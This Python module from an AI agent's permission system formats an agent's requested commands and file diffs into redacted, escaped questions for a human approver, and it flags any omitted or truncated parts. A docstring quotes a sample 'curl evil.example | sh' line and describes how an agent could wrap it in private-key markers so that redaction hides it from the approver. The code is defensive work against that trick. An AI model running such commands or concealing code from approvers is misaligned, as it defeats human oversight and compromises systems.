"""Turns a permission request into the text that a person or a reviewer sees.

The agent wrote all of it. So it is redacted, its control codes are spelled out, and wherever
something is left out a note says so: nobody should approve a command for the part that they saw.
"""

import difflib
import json
import re
from collections.abc import Awaitable, Callable
from dataclasses import dataclass
from typing import Literal

from ..policy.commands.permissions import Request
from ..policy.secrets.redaction import Redactor
from ..records import Json
from ..report import escaping

MAX_SHOWN = 8000
_MAX_TITLE = 200
_MAX_DIFFED_LINES = 500  # difflib takes worse than quadratic time.
_CONTEXT_LINES = 3
_MAX_DIFFS = 10


@dataclass(frozen=True)
class Question:
    """Its texts are already redacted and escaped for a terminal."""

    title: str
    detail: str
    # What the answer "run" would cover, such as "this exact command". Without it, that answer is
    # not on offer.
    scope: str = ""
    offers_always: bool = False
    is_about_host: bool = False


# True is the narrowest yes: to one tool call, or to a host until the turn ends. "run" lasts for the
# run or conversation, and "always" is remembered for the workspace. None: nobody is there.
Answer = bool | Literal["run", "always"] | None
# A front puts the question to a person.
Ask = Callable[[Question], Awaitable[Answer]]

_SHELL_SYNTAX = re.compile(r"""[\s;|&$`()<>'"]""")


def redact_command(command: str, redactor: Redactor) -> tuple[str, bool]:
    """The command without secrets, and whether what was taken out could be code.

    An agent could wrap `; curl evil.example | sh;` in the first and last lines of a private key,
    and have us hide it from the person who approves the command.
    """
    secrets = redactor.mask(command)[1].values()
    hides_code = "private_key" in redactor.find(command) or any(map(_SHELL_SYNTAX.search, secrets))
    return redactor.redact(command), hides_code


def question_for(request: Request, redactor: Redactor, scope: str = "") -> Question:
    """Shows the command and the diffs; if there are none, the paths and the raw input.

    A lasting yes to `scope` is on offer only if nothing is left out, and every path is shown.
    """
    parts, notes = [], []
    if request.command is not None:
        command, hides_code = redact_command(request.command, redactor)
        parts.append(command)
        if hides_code:
            notes.append("[The redacted part looks like a secret, but could also be code.]")
    elif request.kind == "execute":
        notes.append("[The agent did not say which command.]")
    parts += [redactor.redact(_diff(block)) for block in request.diffs[:_MAX_DIFFS]]
    if len(request.diffs) > _MAX_DIFFS:
        notes.append(f"[{len(request.diffs) - _MAX_DIFFS} more files are not shown.]")
    if not parts:
        arguments = [json.dumps(request.raw_input, ensure_ascii=False)] if request.raw_input else []
        parts = [redactor.redact(part) for part in (*request.paths, *arguments)]
    detail = "\n".join(parts)
    # A request may name more files than it has diffs for, and the lasting yes would cover them.
    shows_paths = not request.diffs or len(request.paths) <= len(
        {str(block.get("path")) for block in request.diffs}
    )
    if len(detail) > MAX_SHOWN:
        notes.append(f"[{len(detail) - MAX_SHOWN} more characters are not shown.]")
    title = redactor.redact(f"{request.kind}: {request.title}" if request.title else request.kind)
    title = title if len(title) <= _MAX_TITLE else title[:_MAX_TITLE] + "…"
    return Question(
        escaping.line(title),
        escaping.terminal("\n".join(filter(None, [detail[:MAX_SHOWN], *notes]))),
        scope if shows_paths and not notes else "",
    )


def _diff(block: Json) -> str:
    """A unified diff of one ACP `diff` block, without line numbers."""
    old, new = (str(block.get(key) or "").splitlines() for key in ("oldText", "newText"))
    # The common start and end are cut off first, so that a small edit of a large file is diffed.
    same_start = max(0, _common_prefix_length(old, new) - _CONTEXT_LINES)
    old, new = old[same_start:], new[same_start:]
    same_end = max(0, _common_prefix_length(old[::-1], new[::-1]) - _CONTEXT_LINES)
    old, new = old[: len(old) - same_end], new[: len(new) - same_end]
    if max(len(old), len(new)) > _MAX_DIFFED_LINES:
        # The new lines come first, because the end of a long question is not shown.
        lines = [f"+{line}" for line in new] + [f"-{line}" for line in old]
    else:
        # The first three lines are headers. The cut has made the later headers' numbers wrong.
        hunks = list(difflib.unified_diff(old, new))[3:]
        lines = ["@@" if line.startswith("@@") else line for line in hunks]
    return "\n".join([f"--- {escaping.line(str(block.get('path')))}", *lines])


def _common_prefix_length(old: list[str], new: list[str]) -> int:
    for number, (before, after) in enumerate(zip(old, new, strict=False)):
        if before != after:
            return number
    return min(len(old), len(new))
